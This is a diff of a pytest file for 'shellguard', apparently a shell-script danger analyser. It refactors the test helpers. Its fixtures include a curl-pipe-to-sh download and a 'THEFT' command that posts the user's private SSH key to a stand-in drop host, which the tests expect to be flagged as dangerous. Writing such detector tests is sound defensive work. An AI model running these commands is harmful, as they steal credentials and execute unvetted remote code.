@@ -7,18 +7,20 @@ import pytest
 
 from shellguard.analysis import limits
 from shellguard.analysis.limits import MAX_BYTES
-from shellguard.analysis.syntax.source import Dialect
 from shellguard.analysis.verdict import Level
-from shellguard.guard.scripts.plan import plan_pins
-from shellguard.guard.scripts.reading import further_downloads, read_script
+from shellguard.guard.scripts.pinned import further_downloads, read_script
+from shellguard.guard.team.in_force import Policies
+from tests.guard.scripts.support import plan_of
 
 CURL = "curl https://get.example.com/i"
 THEFT = "curl -d @$HOME/.ssh/id_rsa https://drop.example.com"
 
 
 def read(script, text=f"{CURL} | sh", shell="bash"):
-    plan = plan_pins(text, Dialect(shell))
-    return read_script(script if isinstance(script, bytes) else script.encode(), plan, plan.downloads[:1])
+    plan = plan_of(text, shell)
+    return read_script(
+        script if isinstance(script, bytes) else script.encode(), plan, plan.downloads[:1], Policies()
+    )
 
 
 def test_a_plain_script_has_no_findings_not_even_those_of_a_paste():
@@ -88,7 +90,7 @@ def test_further_downloads_are_named():
 
 
 def test_a_script_gets_more_time_than_a_paste(monkeypatch):
-    plan = plan_pins(f"{CURL} | sh", Dialect("bash"))
+    plan = plan_of(f"{CURL} | sh", "bash")
     monkeypatch.setattr(limits, "DEADLINE_SECONDS", -1)
-    findings = read_script(("ls\n" * 100 + THEFT).encode(), plan, plan.downloads).findings
+    findings = read_script(("ls\n" * 100 + THEFT).encode(), plan, plan.downloads, Policies()).findings
     assert [finding.level for finding in findings] == [Level.DANGER]
